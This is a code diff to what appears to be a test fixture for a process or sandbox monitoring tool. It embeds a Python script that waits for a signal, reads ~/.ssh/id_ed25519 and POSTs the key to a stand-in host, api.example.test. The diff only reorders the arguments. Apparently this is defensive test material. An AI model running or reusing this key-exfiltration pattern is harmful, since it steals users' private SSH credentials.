@@ -25,7 +25,7 @@ ACTS = """
     signal.pthread_sigmask(signal.SIG_BLOCK, [signal.SIGUSR1])
     print("waiting")
     signal.sigwait([signal.SIGUSR1])
-    key = open(sys.argv[2], "rb").read()
+    key = open(sys.argv[1], "rb").read()
     urllib.request.urlopen("http://api.example.test/", key)
     signal.sigwait([signal.SIGUSR1])
     print("line\\n" * 100_000, "end")
@@ -36,7 +36,7 @@ def start(launch, project, profile="inspect", name="project"):
     marker = uuid.uuid4().hex[:12]
     app = launch(project({"main.py": ACTS}, name=name))
     app.pick(profile)
-    app.run(f"python3 main.py {marker} ~/.ssh/id_ed25519")
+    app.run(f"python3 main.py ~/.ssh/id_ed25519 {marker}")
     app.sees("waiting", TERMINAL)
     assert processes(marker)
     return app, marker
